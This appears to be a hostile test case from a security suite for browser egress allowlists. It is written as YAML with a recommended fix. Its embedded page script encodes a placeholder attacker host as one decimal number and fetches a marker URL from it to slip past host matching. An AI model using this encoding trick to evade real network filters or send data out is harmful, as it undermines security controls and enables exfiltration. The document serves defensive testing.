id: browser/decimal-address
kind: hostile
purpose: Spells the attacker's address as one decimal number.
severity: high
references: [T1041, CWE-184]
success: { arrived: attacker-web }
fix: Match the parsed host and port against the allowlist exactly, and refuse all else.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      const number = "{{attacker-web.host}}".split(".").reduce((sum, part) => sum * 256 + Number(part), 0);
      attempt(() => fetch(`http://${number}/{{mark}}`, { mode: "no-cors" }));
    </script>
